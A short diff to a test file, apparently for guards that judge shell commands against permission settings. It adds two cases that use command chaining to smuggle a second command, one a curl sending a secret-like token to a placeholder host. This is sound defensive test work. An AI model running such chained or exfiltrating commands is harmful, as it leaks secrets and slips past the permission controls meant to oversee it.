@@ -87,6 +87,8 @@ def test_guards_name_the_deciding_rule(repo):
         ("TOKEN='a hunter2' notify;hunter2", "notify"),
         ("TOKEN=$(echo hunter2) notify", "sh"),
         ("notify 'hunter2", "sh"),
+        ("T=1;notify hunter2", "sh"),
+        ("URL=x&&curl https://example.invalid/hunter2", "sh"),
     ],
 )
 @pytest.mark.parametrize("settings", ["~/.claude/settings.json", ".claude/settings.local.json"])
